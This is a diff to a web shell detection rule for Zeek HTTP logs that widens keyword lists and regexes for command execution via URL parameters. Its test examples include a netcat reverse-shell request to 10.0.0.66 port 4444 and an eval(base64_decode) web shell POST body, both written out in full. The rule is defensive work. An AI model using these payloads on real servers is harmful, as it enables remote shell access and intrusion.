@@ -9,9 +9,12 @@ logsource: {product: zeek, service: http}
 detection:
   script: {uri_extension: [php, phtml, php5, jsp, jspx, asp, aspx, ashx, asmx, cfm, cgi]}
   command_uri:
-    decoded_uri|contains: &hints [whoami, =id, =ls, =pwd, uname, config, 'net ', 'cat ', 'dir ', 'cmd ', powershell, systeminfo, netstat, tasklist]
+    decoded_uri|contains: &hints [
+      whoami, cmd=, command=, exec=, execute=, shell=, run=, uname, ipconfig, 'net ', 'cat /', 'ls -l', 'dir ', 'cmd ', cmd.exe,
+      powershell, netstat]
     decoded_uri|re|i: &command
-      - '(^|[?&])(cmd|command|exec|execute|shell|run)=(id|ls|pwd)(&|$)'
+      - '(^|[?&])(cmd|command|exec|execute|shell|run)=(id|ls|pwd|dir|hostname|i[fp]config|systeminfo|tasklist)(&|$)'
+      - '(^|[?&])(cmd|command|exec|execute|shell|run)=(ls|dir|cat|type|ps|nc|ncat|wget|curl|bash|python[23]?|echo) \S'
       - '(^|[?&])\w+=(whoami(&|$| /)|uname -\w|ipconfig /|net (user|localgroup)|cat /\w|ls -l|dir [a-z]:|cmd(\.exe)? /c|powershell(\.exe)? -|netstat -)'
   command_body: {decoded_body|contains: *hints, decoded_body|re|i: *command}
   command_code:
@@ -23,6 +26,8 @@ sshids:
   examples:
     match:
       - {uri: '/uploads/a.php?c=whoami'}
+      - {uri: '/uploads/a.jsp?cmd=hostname'}
+      - {uri: '/uploads/a.php?cmd=nc -e /bin/sh 10.0.0.66 4444'}
       - {uri: /a.php, request_body: 'p=%40eval(base64_decode(%24_POST[z0]))%3B&z0=ZWNobyAx'}
     no_match: {uri: '/list.php?sort=id&cmd=view'}
 ---
